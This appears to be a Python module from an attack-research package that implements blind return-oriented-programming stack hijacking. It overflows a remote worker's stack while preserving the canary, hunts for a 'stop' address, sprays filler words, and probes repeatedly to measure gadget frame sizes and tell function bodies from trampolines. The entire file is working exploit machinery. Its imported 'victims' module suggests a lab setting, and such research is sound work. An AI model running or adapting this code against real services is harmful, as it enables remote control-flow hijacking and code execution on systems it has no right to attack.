"""Makes a worker return to chosen addresses, and measures what the code there does to the stack.

Here slot 0 is the return address, and a chain is the words from there up.
"""

from bisect import bisect_left
from collections.abc import Iterator, Sequence
from dataclasses import dataclass
from itertools import islice

from rewritelab.attacks.blind.stack import Stack
from rewritelab.attacks.blind.target import WORD, Target, pack
from rewritelab.attacks.model import AttackStopped
from rewritelab.attacks.victims.doorman import Reply
from rewritelab.isa.description import Isa

_LARGEST_FRAME = 8
"""In words. Larger ones belong to functions that do too much to be gadgets."""

_SPRAY = 14
_NEARBY = 256
_UNUSED_STACK = 1 << 15
_RUN_DISTANCE = 32
_SHORTEST_RUN = 6


@dataclass(frozen=True)
class Frame:
    """How code that returns treats the stack."""

    return_slot: int
    """Where it finds its return address, if it comes first in a chain."""
    size: int
    """The words by which it moves the stack pointer."""


class Hijack:
    def __init__(self, target: Target, stack: Stack, isa: Isa) -> None:
        self.target, self.isa = target, isa
        self.origin = stack.words[stack.return_slot]
        """The true return address."""
        self.filler = stack.address - _UNUSED_STACK
        """Goes in every idle word: safe to load and store through, and fatal to return to."""
        self.stop = 0
        """Says something, whatever the registers hold. A chain that gets there has survived."""
        self._stack = stack
        self.canary = stack.canary
        """Each function that returns expects it just below its return address."""
        self.extra = 2 if self.canary else 0
        """The words that this adds to a frame, which stays aligned."""
        self._below = self.canary or self.filler
        # All three ISAs save the frame pointer just below those, or below the return address.
        start = stack.overflow.padding + pack(stack.words[: stack.return_slot])
        end = len(start) - self.extra * WORD
        self._start = start[: end - WORD] + pack([self.filler]) + start[end:]

    def address_of(self, slot: int) -> int:
        return self._stack.address + (self._stack.return_slot + slot) * WORD

    def payload(self, chain: Sequence[int]) -> bytes:
        return self._start + pack([*chain, *[self.filler] * _SPRAY])

    def near(self, address: int, distance: int) -> Iterator[int]:
        """Where an instruction might start, the nearest first."""
        yield address
        step = self.isa.instruction_alignment
        for offset in range(step, distance + 1, step):
            yield from (address + offset, address - offset)

    def find_stop(self) -> None:
        """Looks from the return address outward for code that speaks, and again after itself."""
        for address in self.near(self.origin, _NEARBY):
            self.stop = address
            once = self.target.probe(self.payload([address])).text
            if once and len(self.sample([address])[0].text) > len(once):
                return
        raise AttackStopped(f"no address within {_NEARBY} bytes can be returned to twice")

    def sample(self, addresses: Sequence[int]) -> list[Reply]:
        """Text means that the code there speaks or returns; a hang, that it is code at least."""
        rounds = (
            self.target.probe_all([self.payload([each, *stops]) for each in addresses])
            for stops in self._stops(_SPRAY + self.extra)
        )
        return [
            max(replies, key=lambda reply: (len(reply.text), reply.hung))
            for replies in zip(*rounds, strict=True)
        ]

    def speaks(self, address: int) -> bool:
        return self._answers([address])

    def measure(self, address: int) -> Frame | None:
        """Of code that returns: where the stop must lie after one turn of it, and after two."""
        slot = self._stops_needed([address], _SPRAY + self.extra)
        size = slot and self._stops_needed(self._twice(address, slot), _LARGEST_FRAME + self.extra)
        return Frame(slot, size) if slot and size else None

    def in_a_body(self, address: int, frame: Frame) -> bool:
        """In a function, each instruction leads to the next, and so to the same return.

        A trampoline stands alone among traps, with a call before it at most.
        """
        rest = [*[self.filler] * (frame.size - 2), self._below, self.stop]
        run = (
            each
            for each in self.near(address, _RUN_DISTANCE)
            if self._answers([*self._twice(each, frame.return_slot), *rest])
            and not self.speaks(each)
        )
        return len([*islice(run, _SHORTEST_RUN)]) == _SHORTEST_RUN

    def _twice(self, address: int, return_slot: int) -> list[int]:
        return [address, *[self.filler] * (return_slot - 2), self._below, address]

    def _answers(self, chain: Sequence[int]) -> bool:
        return bool(self.target.probe(self.payload(chain)).text)

    def _stops(self, words: int) -> list[list[int]]:
        """Frames are aligned to two words, so only every other word can be a return address.

        The words between serve as frame pointers and as canaries, so a canary takes two patterns.
        """
        pair = [self.filler, self.stop]
        if not self.canary:
            return [pair * (words // 2)]
        guarded = [self.canary, self.stop]
        return [(unit * words)[:words] for unit in (pair + guarded, guarded + pair)]

    def _stops_needed(self, start: list[int], most: int) -> int | None:
        def suffice(words: int) -> bool:
            return any(self._answers([*start, *stops]) for stops in self._stops(words))

        sizes = range(2, most + 1, 2)
        index = bisect_left(sizes, True, key=suffice)
        return sizes[index] if index < len(sizes) else None
